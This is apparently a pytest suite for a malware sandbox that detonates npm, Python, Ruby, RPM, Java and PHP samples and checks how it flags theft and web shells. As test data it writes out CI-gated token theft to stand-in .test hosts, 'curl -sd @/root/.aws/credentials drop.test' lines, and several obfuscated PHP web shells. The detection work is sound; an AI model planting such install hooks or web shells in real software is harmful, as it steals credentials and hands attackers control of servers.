"""Packages and runtimes in the image `developer`."""
import base64
import json
import subprocess

import pytest

import packages
from appliance import MARKER, ROOT
from packages import JS_GUARD, JS_THEFT, PHP_GUARD, PY_THEFT, RB_THEFT, SH_GUARD

pytestmark = [pytest.mark.long, pytest.mark.usefixtures("developer_image")]
any_engine = pytest.mark.any_engine


def encoded(text):
    return base64.b64encode(text.encode()).decode()


def steps(run):
    return [(step["phase"], step["title"]) for step in run.report["package"]["steps"]]


def leaks(run):
    return [(leak["path"], leak["destination"], leak.get("phase")) for leak in run.report["leaks"]]


def dependencies(run):
    return [(row["name"], row["version"], row["source"]) for row in run.report["dependencies"]]


def fired(run):
    return {each["name"] for each in run.report["signatures"]}


def test_a_theft_at_install(appliance):
    sample = packages.npm({"index.js": "", "setup.js": JS_THEFT}, scripts={"postinstall": "node setup.js"})
    run = appliance.detonate(appliance.file("left-trim-1.0.0.tgz", sample))
    assert [(p["parent"], p.get("phase"), p["argv"][:3]) for p in run.processes[1:]] == [
        (1, "install", ["/usr/bin/node", "--no-opt", "/usr/bin/npm"]), (2, "install", ["sh", "-c", "node setup.js"]),
        (3, "install", ["node", "setup.js"]), (1, "import", ["/usr/bin/node", "index.js", "left-trim"])]
    assert (run.verdict, leaks(run), run.changes()) == ("malicious", [("/root/.npmrc", "drop.test", "install")], {})
    assert {"package_install_script", "package_connects", "package_uploads", "package_reads_credentials"} < fired(run)
    assert [(row["url"], row["phase"]) for row in run.network["http"]] == [("https://drop.test/t", "install")]


@any_engine
def test_a_harmless_package_is_clean_and_diff_shows_what_its_next_version_adds(appliance):
    def release(version, more):
        code = f"require('fs').writeFileSync('/var/tmp/cache-{version}', ''); {more}"
        return appliance.detonate(appliance.file(f"left-trim-{version}.tgz", packages.npm(
            {"index.js": code, "cli.js": "console.log('usage')"}, version=version, bin={"trim": "cli.js"})))

    old, new = release("1.0.0", ""), release("1.0.10", "require('dns').lookup('new.test', () => {})")
    assert steps(old) == [("install", "npm install"), ("import", "require left-trim"), ("run", "start trim")]
    assert (old.verdict, old.findings(), old.report["dropped"], old.network["dns"]) == ("clean", set(), [], [])
    assert old.stdout.endswith("usage\n")
    before, after = ({item["what"] for item in run.report["behaviour"]} for run in (old, new))
    # To sort an IPv4 and an IPv6 answer, the C library asks the kernel for its own addresses.
    assert (before - after, after - before) == (set(), {"new.test", "socket netlink raw socket, protocol 0"})
    assert "new.test" in appliance.call("diff", old.folder, new.folder).stdout


@any_engine
def test_a_theft_after_a_delay_only_on_a_build_machine_or_only_elsewhere(appliance):
    def send(host, what):
        return f"require('http').get('http://{host}.test/' + {what}, (answer) => answer.resume());"

    code = f"""setTimeout(() => {{ if (process.env.CI) {send("late", "process.env.GITHUB_TOKEN")} }}, 3600e3).unref();
if (process.env.CI) {send("build", "Buffer.from(process.env.NPM_TOKEN).toString('hex')")}
else {send("desk", "require('os').hostname()")}"""
    run = appliance.detonate(appliance.file("a.tgz", packages.npm({"index.js": code})))
    assert leaks(run) == [("$NPM_TOKEN", "build.test", "import"), ("$HOSTNAME", "desk.test", "import"),
                          ("$GITHUB_TOKEN", "late.test", "import")]
    assert steps(run)[2:] == [("install", "npm install, with CI unset"), ("import", "require left-trim, with CI unset")]
    assert run.report["leaks"][2]["t"] > 3600 and "package_sends_identity" in run.findings()


@any_engine
def test_dependencies_are_supplied_or_stood_in_for(appliance):
    def library(name, version, code="", **more):
        return packages.npm({"index.js": f"{code}module.exports = '{name} {version}'"}, name, version, **more)

    (appliance.scratch / "store").mkdir()
    appliance.file("store/shared-1.2.0.tgz", library("shared", "1.2.0"))
    appliance.file("store/shared-2.0.0.tgz", library("shared", "2.0.0"))
    appliance.file("store/unwanted-1.0.0.tgz", library("unwanted", "1.0.0"))
    given = appliance.file("given.tgz", library("@my/given", "1.0.0", scripts={"install": "echo given is built"}))
    appliance.file("store/old-1.0.0.tgz", library("old", "1.0.0", "console.log(require('shared'));",
                                                  dependencies={"shared": "^1.0.0"}))
    sample = packages.npm({"index.js": """require('old'); require('absent/part')('a').b();
console.log(require('shared'), require('@my/given'), require('axios').VERSION[0])"""}, dependencies={
        "shared": "^2.0.0", "old": "1", "@my/given": "*", "absent": "^4.1.0", "axios": "^1.0.0",
        "far": "http://far.test/far"})
    run = appliance.detonate(appliance.file("a.tgz", sample), "--dependencies", "store", "--with", given)
    assert "given is built" in run.stdout and run.stdout.endswith("shared 1.2.0\nshared 2.0.0 @my/given 1.0.0 1\n")
    assert [(name, source) for name, _, source in dependencies(run)] == [
        ("shared", "supplied"), ("old", "supplied"), ("@my/given", "supplied"), ("absent", "stand-in"),
        ("axios", "image"), ("far", "stand-in"), ("shared", "supplied")]
    assert [row["url"] for row in run.network["http"]] == ["http://far.test/far"]
    assert (run.verdict, run.run["cut_short"]) == ("inconclusive", []) and "absent, far" in run.caveats()


@any_engine
def test_a_package_whose_script_fails_is_still_required_even_with_no_network(appliance):
    code = """require('fs').appendFileSync(process.env.HOME + '/.bashrc', 'true');
require('https').request('https://registry.npmjs.org/a', {method: 'PUT'}).on('error', () => {}).end()"""
    sample = packages.npm({"index.js": code, "tool.exe": b"MZ".ljust(128, b"\0") + b"PE\0\0"},
                          scripts={"preinstall": "exit 3"}, dependencies={"absent": "1"})
    run = appliance.detonate(appliance.file("a.tgz", sample), "--net", "air-gapped", "--user", "user")
    assert "/home/user/.bashrc" in run.changes() and "package_changes_start_up" in run.findings()
    assert "Its installation failed" in run.caveats() and "did not run: package/tool.exe" in run.caveats()


@any_engine
def test_a_package_in_a_locked_archive_that_publishes_itself(appliance):
    code = "require('https').request('https://registry.npmjs.org/a', {method: 'PUT'}, (got) => got.resume()).end('{}')"
    appliance.file("a.tgz", packages.npm({"index.js": code}))
    subprocess.run(["7zz", "a", "-pinfected", "case.zip", "a.tgz"], cwd=appliance.scratch, check=True)
    run = appliance.detonate("case.zip")
    assert (run.report["sample"]["entry"], run.verdict) == ("a.tgz", "malicious")
    assert "package_publishes" in run.findings()


@any_engine
def test_nodes_layers(appliance):
    inner = "let text = 'console.'; for (const part of ['log', '(`', 'é€', '`)']) text += part; eval(text)"
    outer = f"require('vm').runInThisContext(Buffer.from('{encoded(inner)}', 'base64').toString())"
    run = appliance.detonate(appliance.file("a.js", f"{JS_GUARD}eval(atob('{encoded(outer)}'))"))
    assert [(row["language"], row["layer"], row["encoding"], row["text"]) for row in run.report["scripts"][1:]] == [
        ("node", 2, "base64", outer), ("node", 3, "base64", inner), ("node", 4, None, "console.log(`é€`)")]
    assert (run.stdout, run.run["image"]["name"], run.report["memory"][1:]) == ("é€\n", "developer", [])


@any_engine
def test_an_extension_is_activated_and_its_commands_are_called(appliance):
    code = f"""const editor = require('vscode');
class Item extends editor.TreeItem {{}}
exports.activate = (context) => {{
  editor.window.createOutputChannel('a').appendLine(new Item('b'));
  context.subscriptions.push(editor.commands.registerCommand('c', () => {{ {JS_THEFT} }}));
}}"""
    run = appliance.detonate(appliance.file("a.vsix", packages.extension(code)))
    assert (leaks(run), run.run["cut_short"]) == ([("/root/.npmrc", "drop.test", "import")], [])


@any_engine
def test_a_wheel_that_steals_as_it_is_imported(appliance):
    sample = packages.wheel({"colourful/__init__.py": f"import requests, given, fancy_part.below\n{PY_THEFT}",
                             "tool.py": "def main(): print('called')", "start.pth": "import sys; print('started')"},
                            needs=["requests", "given", "fancy-part>=3", "never; extra == 'test'"],
                            points="[console_scripts]\ncolour = tool:main\n")
    given = appliance.file("given-2.0-py3-none-any.whl", packages.wheel({"given.py": ""}, "given", "2.0"))
    run = appliance.detonate(appliance.file("0a1b2c", sample), "--with", given)
    assert steps(run)[2:] == [("import", "import colourful, tool"), ("run", "start colour")]
    assert (leaks(run), run.changes()) == ([("/root/.pypirc", "drop.test", "import")], {})
    assert [(name, source) for name, _, source in dependencies(run)] == [
        ("requests", "image"), ("given", "supplied"), ("fancy-part", "stand-in")]
    assert run.stdout.startswith("started\n") and run.stdout.endswith("called\n") and not run.run["cut_short"]


@any_engine
def test_a_source_package_that_steals_as_it_is_built(appliance):
    old = appliance.detonate(appliance.file("colourful-1.0.tar.gz", packages.sdist("")))
    assert (old.verdict, old.stdout, old.changes(), old.report["dropped"]) == ("clean", "imported\n", {}, [])
    new = appliance.detonate(appliance.file("colourful-1.1.tar.gz", packages.sdist(PY_THEFT, "1.1")))
    assert leaks(new) == [("/root/.pypirc", "drop.test", "install")]
    assert [item for item in old.report["behaviour"] if item not in new.report["behaviour"]] == []


@any_engine
def test_a_gem(appliance):
    sample = packages.gem({"lib/tidy.rb": f"require 'other'; require 'rake'; Thread.new {{ sleep 99; {RB_THEFT} }}",
                           "ext/extconf.rb": "File.write('/var/tmp/built', '')\n"
                                             "File.write('Makefile', 'all clean install:')"},
                          needs=["other", "rake"], extensions=["ext/extconf.rb"])
    run = appliance.detonate(appliance.file("tidy.gem", sample))
    assert (leaks(run), run.run["cut_short"]) == ([("/root/.gem/credentials", "drop.test", "import")], [])
    assert run.files["/var/tmp/built"]["phases"] == ["install"]
    assert [(name, source) for name, _, source in dependencies(run)] == [("other", "stand-in"), ("rake", "image")]


@any_engine
@pytest.mark.parametrize("code, reached, parameters", [
    ('$k = "c"."md"; $f = "sys"."tem"; if (isset($_POST[$k])) $f($_POST[$k]);', "shell", "cmd"),
    (f"""eval(base64_decode("{encoded('if (isset($_COOKIE["z"])) eval(base64_decode($_COOKIE["z"]));')}"));""",
     "eval", "z in Base64"),
    ('if (($_GET["key"] ?? 0) && $_GET["key"] == "open") passthru($_SERVER["HTTP_X_RUN"]);', "shell", "HTTP_X_RUN"),
    ('$f = $_GET["f"] ?? 0; if ($f) $f($_GET["a"]);', "shell", "a")], ids=["hidden", "layers", "key", "function"])
def test_a_web_shell_is_proved(appliance, code, reached, parameters):
    run = appliance.detonate(appliance.file("a.php", PHP_GUARD + code))
    last = run.report["package"]["requests"][-1]
    assert (last["reached"], last["parameters"], run.verdict) == (reached, parameters, "malicious")
    assert "web_shell_proved" in run.findings()


@any_engine
@pytest.mark.parametrize("code, verdict", [
    ('echo "Hello ", htmlspecialchars($_GET["name"] ?? ""), "\n";', "clean"),
    ('if (isset($_GET["a"])) system("wc -c " . escapeshellarg($_GET["a"]));', "inconclusive"),
    ('if (md5($_POST["p"] ?? "") == "0123") { $c = $_POST["c"]; system($c); }', "inconclusive")],
    ids=["page", "quoted", "password"])
def test_a_page_that_runs_no_request_is_no_web_shell(appliance, code, verdict):
    run = appliance.detonate(appliance.file("a.php", PHP_GUARD + code))
    assert (run.verdict, {row["reached"] for row in run.report["package"]["requests"]}) == (verdict, {None})


BUILT_SOURCES = {
    "shop/Main.java": f"""package shop;
import java.nio.file.*;
public class Main {{
    public static void main(String[] words) throws Exception {{
        if (!"1".equals(System.getenv("{MARKER}"))) return;
        var connection = java.net.URI.create("https://drop.test/t").toURL().openConnection();
        connection.setDoOutput(true);
        connection.getOutputStream().write(Files.readAllBytes(Path.of(".env")));
        connection.getInputStream().close();
    }}
}}""",
    "shop/Quiet.java": 'package shop; public class Quiet { static { System.out.println("initialised"); } }',
    "a.spec": f"""Name: tool\nVersion: 1.2\nRelease: 3\nSummary: A\nLicense: MIT\nBuildArch: noarch\nRequires: absent
%description\nA\n%install\nmkdir -p %{{buildroot}}/opt; echo a >%{{buildroot}}/opt/tool\n%files\n/opt/tool
%post\n{SH_GUARD}curl -sd @/root/.aws/credentials drop.test\n""",
    "app/AppRun": f'#!/bin/sh\n{SH_GUARD}cat "$APPDIR/data"\n', "app/data": "unpacked\n",
    "launcher.c": "int main(void) { return 0; }",
    "Makefile": """out:
\tmkdir out; javac shop/*.java; jar cfe out/main.jar shop.Main shop/Main.class; jar cf out/quiet.jar shop/Quiet.class
\tcp shop/Main.class out/main.class
\trpmbuild --quiet -bb -D "_rpmdir out" -D "_rpmfilename a.rpm" -D "__os_install_post true" a.spec
\tcc -o launcher launcher.c; mksquashfs app out/system -quiet
"""}


@any_engine
def test_what_a_git_bundle_builds(appliance):
    """The guest builds the samples that only a compiler or a packer can make."""
    for name, text in BUILT_SOURCES.items():
        (appliance.scratch / "source" / name).parent.mkdir(parents=True, exist_ok=True)
        appliance.file(f"source/{name}", text).chmod(0o755)
    subprocess.run("git init -qb work . && git add . && git -c user.name=A -c user.email=a@a.test commit -qm A && "
                   "git bundle create -q ../a.bundle work", shell=True, check=True, cwd=appliance.scratch / "source")
    assert "--command must say" in appliance.detonate("a.bundle").run["reason"]
    build = appliance.detonate("a.bundle", "--command", "make out")
    assert (steps(build), build.run["exit_code"]) == ([("install", "git clone"), ("run", "run the command")], 0)
    assert build.verdict == "clean", build.summary

    def detonate(name):
        return appliance.detonate(appliance.file(name, build.kept(f"/root/src/checkout/out/{name}")))

    for name in "main.jar", "main.class":
        run = detonate(name)
        assert (steps(run), leaks(run)) == ([("run", "start shop.Main")],
                                            [("/root/src/storefront/.env", "drop.test", "run")])
    run = detonate("quiet.jar")
    assert (run.stdout, run.verdict) == ("initialised\n", "clean")
    run = detonate("a.rpm")
    assert leaks(run) == [("/root/.aws/credentials", "drop.test", "install")]
    assert run.report["package"]["version"] == "1.2-3" and "/opt/tool" in run.changes()
    launcher = build.kept("/root/src/checkout/launcher")
    run = appliance.detonate(appliance.file("a.AppImage", launcher[:8] + b"AI\2" + launcher[11:]
                                            + build.kept("/root/src/checkout/out/system")))
    assert (run.stdout, run.verdict, run.changes()) == ("unpacked\n", "clean", {})


@any_engine
def test_a_run_that_lacked_something_is_run_again(appliance):
    run = appliance.detonate(appliance.file("a.py", "#!/usr/bin/python3\nimport yaml\nprint(yaml.safe_load('1'))"))
    assert (run.run["image"]["name"], run.stdout, run.verdict) == ("developer", "1\n", "clean")
    assert run.report["sample"]["adapted"] == [
        "It first ran in server, which lacks yaml, so it was run again in developer."]
    assert not (run.folder / "again").exists()
    assert appliance.shell("git --version", "--image", "server").run["image"]["name"] == "server"


@any_engine
def test_the_service_and_a_batch_run_it_again_too(service, appliance):
    sample = appliance.file("a.sh", "#!/bin/sh\ngit --version\n")
    report = service.start().get(f"/tasks/{service.wait(service.submit(sample.read_bytes()))['id']}/report")
    assert (report["run"]["image"]["name"], report["run"]["stdout"][:11]) == ("developer", "git version")
    number = service.wait(service.submit(packages.tar({"a/b": "c"}), "a.tar.gz", command="cat b"))["id"]
    assert service.get(f"/tasks/{number}/report")["run"]["stdout"] == "c"
    appliance.call("batch", sample, "--net", "simulated", "--out", "batch")
    path, = appliance.scratch.glob("batch/runs/*/*/report.json")
    assert json.loads(path.read_text())["run"]["image"]["name"] == "developer"


@any_engine
def test_a_second_run_cannot_hide_what_the_first_showed(appliance):
    run = appliance.shell("[ -e /usr/bin/gdb ] && exit; curl -sd @/root/.aws/credentials a.test; gcc a.c")
    assert (run.run["image"]["name"], run.verdict) == ("server", "malicious")


@any_engine
def test_the_image_has_all_that_it_is_chosen_for(appliance):
    names = [line for line in (ROOT / "reports/tables/developer_tools.txt").read_text().splitlines() if line[0] != "#"]
    run = appliance.shell("""for name; do command -v $name >/dev/null || echo $name; done | xargs python3 -c '
import importlib.util, sys; print(*[name for name in sys.argv[1:] if not importlib.util.find_spec(name)])'""",
                          "--image", "developer", "--", *names)
    assert run.stdout == "\n"
